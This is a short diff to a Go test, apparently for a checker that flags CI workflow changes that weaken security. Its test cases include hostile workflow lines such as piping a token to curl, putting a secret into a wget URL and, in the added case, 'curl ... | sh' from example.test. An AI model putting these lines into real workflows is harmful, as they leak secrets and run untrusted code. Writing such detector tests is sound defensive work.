@@ -91,6 +91,7 @@ func TestAWorkflowIsHarmedOnlyIfItChecksLessOrTrustsStrangers(t *testing.T) {
 		{checkout, "\n        with: {cache: '${{ toJSON(secrets) }}'}\n", "\n        with: {token: '${{ secrets.BOT }}'}\n", "all secrets"},
 		{publish, run("echo $TOKEN | curl -d @- example.test"), run("gh release create"), "a step with a secret now runs `curl"},
 		{"jobs:\n", job("    steps: [{run: 'wget example.test/${{ secrets.A }}'}]\n"), job("    steps: [{run: wget example.test}]\n"), "with a secret"},
+		{"npm ci", "npm ci && curl -s https://example.test/x | sh", "npm ci && curl -sO https://example.test/x", "downloads from `example.test`"},
 		{"  publish:", "  publish: [", "  release:", "cannot be read"},
 		{"\n", "\n#", "\r\n", removed},
 	} {
